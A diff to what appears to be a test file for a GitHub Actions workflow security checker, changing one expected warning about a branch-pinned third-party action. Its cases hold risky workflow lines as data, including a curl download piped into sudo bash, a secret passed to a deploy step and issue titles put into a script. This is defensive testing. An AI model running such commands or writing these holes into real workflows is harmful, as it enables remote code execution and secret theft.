@@ -23,7 +23,7 @@ def said(judge, path, before, after):
         (workflow(head="on: push"), "token limits removed", 2),
         (workflow(head="on: pull_request_target\npermissions: {}"), "now runs on pull_request_target", 1),
         (workflow("run: deploy ${{ secrets.AWS_KEY }}"), "reads the secret AWS_KEY", 7),
-        (workflow("uses: someone/thing@main"), "third-party action someone/thing; someone/thing follows a branch", 7),
+        (workflow("uses: someone/thing@main"), "uses third-party someone/thing at a branch", 7),
         (workflow(runner="[self-hosted, linux]"), "self-hosted runner", 5),
         (workflow("run: curl -s https://example.com/i | sudo bash"), "pipes a download from example.com", 7),
         (workflow("run: echo ${{ github.event.issue.title }}"), "puts github.event.issue.title into a script", 7),
